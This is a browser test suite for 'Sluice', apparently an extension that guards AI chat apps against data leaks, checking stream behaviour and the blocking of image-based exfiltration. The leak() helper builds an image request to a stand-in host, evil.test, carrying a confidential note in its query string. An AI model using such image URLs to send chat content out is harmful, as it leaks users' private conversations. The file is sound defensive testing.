import { afterEach, beforeAll, describe, expect, it } from 'vitest';
import {
  BROWSERS_IF_FULL,
  launch,
  type Site,
  startSite,
  type Tab,
  type TestBrowser,
  until,
} from '../harness';

const STREAM = '/api/langgraph/threads/t/runs/stream';
const NOTE = 'The merger with Halvorsen Marine closes on the ninth of March for eleven million';

let site: Site;
let closed = 0;

beforeAll(async () => {
  site = await startSite({
    '/': '<link rel="icon" href="data:,"><textarea></textarea>',
    [STREAM]: ({ path }, response) => {
      response.writeHead(200, { 'content-type': 'text/event-stream' }).write('event: novel\ndata: "🦦"\n\n');
      if (!path.includes('?')) response.end();
      if (path.endsWith('?beating')) {
        // Firefox lets go of a cancelled stream's connection only when more data comes.
        const heartbeat = setInterval(() => response.write(': heartbeat\n\n'), 100);
        response.on('close', () => {
          clearInterval(heartbeat);
          closed++;
        });
      }
      return undefined;
    },
  });
  return () => site.close();
});

/** Runs in the page: every way to read a stream, and what the page can see of the reply. */
async function readEveryWay(path: string) {
  const post = () => fetch(path, { method: 'POST', body: '{}' });
  const first = await post();
  const seen: unknown[] = [
    first.url.endsWith(path),
    first.type,
    first.bodyUsed,
    first.body?.locked,
    Object.keys(first),
  ];
  const copy = first.clone();
  seen.push(await new Response(first.body).text(), await copy.text(), await (await post()).text());
  const third = await post();
  const reader = third.body?.getReader({ mode: 'byob' });
  for (let done = false; reader && !done; ) {
    const read = await reader.read(new Uint8Array(100));
    seen.push(new TextDecoder().decode(read.value));
    done = read.done;
  }
  seen.push(third.bodyUsed);
  const request = new Request(path, { method: 'POST', body: '{}' });
  seen.push(await (await fetch(request)).text(), await fetch(request).catch((error) => error.name));
  const abort = new AbortController();
  const aborted = (await fetch(`${path}?endless`, { signal: abort.signal })).body?.getReader();
  await aborted?.read();
  abort.abort();
  seen.push(await aborted?.read().catch((error) => error.name));
  return seen;
}

describe.each(BROWSERS_IF_FULL)('in %s', (kind) => {
  let browser: TestBrowser;

  beforeAll(async () => {
    browser = await launch(kind);
    return () => browser.close();
  });

  afterEach(() => browser.closeTabs());

  describe('a tapped stream', () => {
    beforeAll(() => browser.sluice.protect(site.origin, { profile: 'deerflow' }).then(() => {}));

    it('looks to the page as it does without Sluice', async () => {
      const control = await (await browser.open(site.originAt('control.test'))).evaluate(
        readEveryWay,
        STREAM,
      );
      expect(control).toContain('event: novel\ndata: "🦦"\n\n');
      const tab = await browser.open(site.origin);
      expect(await tab.evaluate(readEveryWay, STREAM)).toEqual(control);
    });

    it("is closed by the page's Stop button", async () => {
      const tab = await browser.open(site.origin);
      const before = closed;
      await tab.evaluate(async (path) => {
        const reader = (await fetch(`${path}?beating`)).body
          ?.pipeThrough(new TextDecoderStream())
          .getReader();
        await reader?.read();
        const pending = reader?.read();
        await Promise.all([reader?.cancel(), pending]);
      }, STREAM);
      await until(() => closed > before, 'the server to see the connection close');
    });
  });

  describe('an app that is read from its page', () => {
    const image = (name: string, query = '') => `http://${name}.test:${site.port}/p.png${query}`;
    const leak = () => image('evil', `?d=${encodeURIComponent(NOTE)}`);
    let origin: string;

    beforeAll(async () => {
      origin = site.originAt('page.test');
      await browser.sluice.protect(origin, { profile: 'librechat' });
    });

    async function open(name: string, html: string) {
      site.route(`/${name}`, `<link rel="icon" href="data:,">${html}<textarea></textarea>`);
      return browser.open(`${origin}/${name}`);
    }

    const following = async (tab: Tab) => (await browser.sluice.overview(tab)).tab?.conversation;
    const addImage = (tab: Tab, src: string) =>
      tab.evaluate((url) => document.body.append(Object.assign(new Image(), { src: url })), src);

    it('has its user turns taken as private text, but not as sources', async () => {
      const tab = await open('turns', `<div class="user-turn">${NOTE}<br>${image('planted')}</div>`);
      await until(async () => (await following(tab)) === 'page');
      await addImage(tab, leak());
      await addImage(tab, image('planted'));
      expect((await browser.sluice.waitForItem('evil.test')).findings[0].reason).toContain('your message');
      await browser.sluice.waitForItem('planted.test');
    });

    it('sources what the person types, unless an answer had it first', async () => {
      const tab = await open(
        'typing',
        `<div class="agent-turn"><a href="${image('copied')}">Paste this</a></div>`,
      );
      await tab.type('textarea', `${image('copied')} ${image('typed')}`);
      await tab.press('Enter');
      await addImage(tab, image('copied'));
      await addImage(tab, image('typed'));
      await until(() => site.requests.some((request) => request.host === 'typed.test'));
      await browser.sluice.waitForItem('copied.test');
      expect(site.requests.filter((request) => request.host === 'copied.test')).toEqual([]);
    });

    it('says so when its selectors no longer match, and keeps the floor', async () => {
      const tab = await open('renamed', `<div class="renamed">${NOTE}</div><div class="agent-turn">Hi</div>`);
      await addImage(tab, leak());
      await browser.sluice.waitForItem('evil.test');
      expect(await following(tab)).toBe('typed-only');
      expect(site.requests.filter((request) => request.host === 'evil.test')).toEqual([]);
    });
  });
});
